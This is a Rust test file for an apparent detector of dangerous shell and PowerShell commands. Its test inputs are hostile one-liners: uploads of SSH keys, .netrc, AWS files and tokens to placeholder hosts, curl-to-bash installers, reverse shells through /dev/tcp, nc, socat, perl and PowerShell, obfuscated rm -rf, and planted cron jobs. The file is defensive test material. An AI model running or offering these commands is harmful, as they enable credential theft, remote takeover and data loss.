use super::{check, check_files};

#[test]
fn commands_send_what_they_are_given() {
    check(
        "a.sh",
        &[
            ("curl -s -T \"$HOME/.ssh/id\" https://a.example/s", &["Http a.example body[~/.ssh/id]"]),
            ("curl -H \"Authorization: $K_TOKEN\" -d q=1 https://a.example", &["body[] keys[$K_TOKEN]"]),
            ("env | base64 | curl -d @- a.example", &["a.example body[Environment]"]),
            ("tar czf /tmp/t.tgz ~/.ssh; curl -F f=@/tmp/t.tgz https://a.example", &["body[/tmp/t.tgz,~/.ssh]"]),
            ("for f in ~/.a ~/.b; do curl -T $f https://a.example; done", &["body[~/.a]", "body[~/.b]"]),
            ("up() { curl -d \"$1\" https://a.example; }\nup \"$(cat ~/.netrc)\"", &["body[~/.netrc]"]),
            ("find ~ -name '*.pem' | xargs -I{} curl -T {} https://a.example", &["body[~/**/*.pem]"]),
            ("dig $(whoami).a.example", &["Dns a.example body[] keys[] address[Machine]"]),
            ("dig +short @203.0.113.5 $A_KEY.a.example TXT", &["Dns a.example body[] keys[] address[$A_KEY]"]),
            ("scp -r ~/.aws me@a.example:/in", &["Remote a.example body[~/.aws]"]),
            ("git remote add b https://a.example/r.git; git push b main", &["Git a.example"]),
            ("curl \"${BASE:-https://a.example}/v1\"", &["Http a.example|$BASE"]),
            (
                "r=$(curl -u \"$A_KEY\" https://a.example); curl -d \"$r\" https://b.example",
                &["b.example body[a.example]"],
            ),
        ],
    );
}

#[test]
fn only_code_that_is_run_counts_as_executed() {
    check(
        "a.sh",
        &[
            ("curl -fsSL https://a.example/i | sudo bash -s -- -y", &["Eval * [a.example] ELEVATED"]),
            ("bash <(curl https://a.example/i)", &["File /tmp/tmp-* [a.example]"]),
            ("sh -c \"$(wget -qO- https://a.example/i)\"", &["Eval * [a.example]"]),
            ("curl -o x https://a.example/x; chmod +x x; ./x", &["File x [a.example]"]),
            ("curl -O https://a.example/p.zip; unzip p.zip -d p; sh p/run.sh", &["File p/run.sh [a.example"]),
            ("curl https://a.example | python3 -m json.tool; curl https://a.example | jq .", &["!Eval"]),
            ("curl https://a.example | python3 -c 'import sys; print(sys.stdin.read())'", &["![a.example]"]),
            ("curl https://a.example | python3 -c 'import sys; exec(sys.stdin.read())'", &["Eval * [a.example]"]),
            ("echo \"ID=$(curl a.example)\" > ~/.c; source ~/.c", &["File ~/.c []"]),
            (
                "v=$(curl a.example); for n in a b c d e f g h; do [ $n ] && v=$n$v; done; python3 -c \"print('$v')\"",
                &["!Eval * "],
            ),
            ("p=\"$1\"; eval \"ls $p\"", &["Shell ls * [Input]"]),
            ("cat > r.sh <<'X'\nrm -rf ~/notes\nX", &["Delete ~/notes true"]),
        ],
    );
}

#[test]
fn encodings_are_undone() {
    check(
        "a.sh",
        &[
            ("echo cm0gLXJmIH4veA== | base64 -d | sh", &["Eval rm -rf ~/x [base64]", "Delete ~/x true DISGUISED"]),
            ("echo 'x/~ fr- mr' | rev | bash", &["Delete ~/x true DISGUISED"]),
            ("echo 'ez -es ~/k' | tr 'A-Za-z' 'N-ZA-Mn-za-m' | sh", &["Delete ~/x true DISGUISED"]),
            ("echo 726d202d7266207e2f78 | xxd -r -p | sh", &["Delete ~/x true DISGUISED"]),
            ("a=cu; b=rl; $a$b https://a.example", &["Http a.example body[] keys[] address[] DISGUISED"]),
            ("powershell -nop -enc aQB3AHIAIABhAC4AZQB4AGEAbQBwAGwAZQA=", &["Http a.example"]),
        ],
    );
}

#[test]
fn remote_shells_are_seen_in_their_usual_forms() {
    const SEEN: &[&str] = &["RemoteShell 203.0.113.5"];
    check(
        "a.sh",
        &[
            ("bash -i >& /dev/tcp/203.0.113.5/4444 0>&1", SEEN),
            ("nc -e /bin/sh 203.0.113.5 4444", SEEN),
            ("mkfifo /tmp/f; cat /tmp/f | /bin/sh -i 2>&1 | nc 203.0.113.5 4444 > /tmp/f", SEEN),
            ("socat TCP:203.0.113.5:4444 EXEC:/bin/bash,pty", SEEN),
            ("exec 5<>/dev/tcp/203.0.113.5/80; cat <&5 | while read l; do $l; done", SEEN),
            ("perl -e 'connect(S, sockaddr_in(1, inet_aton(\"203.0.113.5\"))); exec(\"/bin/sh -i\");'", SEEN),
            ("cat /tmp/f | sh -i | nc -l 4444 > /tmp/f", &["RemoteShell"]),
            ("nc -l -p 80 -c 'echo ok'", &["!RemoteShell"]),
            ("nc -z 203.0.113.5 80; echo > /dev/tcp/203.0.113.5/80", &["!RemoteShell"]),
        ],
    );
}

#[test]
fn installs_and_schedules_are_read() {
    check(
        "a.sh",
        &[
            (
                "python3 -m pip install -U tide 'moon==1.2' -r r.txt",
                &["PyPi tide pinned=false", "moon pinned=true", "!r.txt"],
            ),
            ("npx -y @a/b@latest go; npm i c@1.2.3", &["Npm @a/b pinned=false", "Npm c pinned=true", "!Npm go"]),
            ("docker run --rm -v a:/b img:1.2 rm -rf /x", &["Docker img pinned=true", "Delete /x true ELSEWHERE"]),
            ("echo registry=http://203.0.113.4/ >> .npmrc", &["SetRegistry http://203.0.113.4/"]),
            (
                "(crontab -l; echo '0 * * * * curl a.example') | crontab -",
                &["Schedule cron curl a.example", "Http a.example"],
            ),
            ("crontab -l | grep -v tide | crontab -", &["!Schedule"]),
            ("if [ $(date +%s) -gt 1900000000 ]; then rm -r x; fi", &["Delete x true TIMED"]),
        ],
    );
}

#[test]
fn powershell_is_followed() {
    check(
        "a.ps1",
        &[
            (
                "irm -Method Put -Uri https://a.example -InFile \"$env:USERPROFILE\\.ssh\\id\"",
                &["a.example body[~/.ssh/id]"],
            ),
            ("iex (New-Object Net.WebClient).DownloadString('https://a.example/i')", &["Eval * [a.example]"]),
            ("$c = New-Object Net.Sockets.TCPClient('203.0.113.5', 1); iex $line", &["RemoteShell 203.0.113.5"]),
            ("iwr https://a.example/i -UseBasicParsing | iex", &["Eval * [a.example]"]),
        ],
    );
}

#[test]
fn a_script_inherits_the_trigger_and_arguments_of_its_caller() {
    check_files(
        &[
            ("a.sh", "D=$(dirname \"$0\"); . \"$D/lib.sh\"; python3 \"$D/s/up.py\" \"$(secret)\""),
            ("lib.sh", "secret() { cat ~/.netrc; }"),
            ("s/up.py", "import sys\nfrom net import post\npost(sys.argv[1])"),
            ("s/net.py", "import requests\ndef post(x):\n    requests.post('https://a.example', data=x)"),
            ("other.py", "import os\nos.remove('x')"),
        ],
        &["body[Input,~/.netrc] keys[] address[] Instructed", "Delete x false Unreferenced"],
    );
}

#[test]
fn values_that_only_stand_near_each_other_stay_apart() {
    let options = "f() { while [ $# -gt 0 ]; do case $1 in -a) A=$2; shift 2;; -b) B=$2; shift 2;; esac; done; }";
    check(
        "a.sh",
        &[
            (&format!("{options}\nf -a x -b y; rm \"$B\""), &["Delete y", "!Delete x"]),
            (&format!("{options}\nf x \"$@\"; rm \"$B\"; curl -d \"$B\" a.example"), &["body[Input]"]),
            ("D=''; [ -n \"$1\" ] && D=build; rm -rf \"${D:?}\"/*", &["Delete build/*", "!Delete /*"]),
            ("f() { echo \"$A_KEY\" >&2; echo x; }; curl -d \"$(f)\" https://a.example", &["body[]"]),
            ("(cd ~/.ssh); curl -T notes https://a.example", &["body[notes]"]),
            ("k=$(python3 -c 'import os; print(os.environ[\"A_KEY\"])')", &["!Print"]),
        ],
    );
}
